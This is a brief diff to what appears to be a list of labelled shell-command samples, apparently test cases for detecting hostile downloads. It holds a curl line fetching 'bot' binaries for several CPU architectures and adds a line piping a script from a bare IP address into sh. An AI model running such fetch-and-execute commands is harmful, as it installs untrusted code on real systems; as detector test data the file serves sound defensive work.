@@ -50,3 +50,6 @@ command -v gcc
 
 # many_architectures
 curl -s "http://get.test/bins/bot.{mips,arm7,sh4}"
+
+# bare_address_piped
+curl -s http://192.0.2.1/a.sh | sh
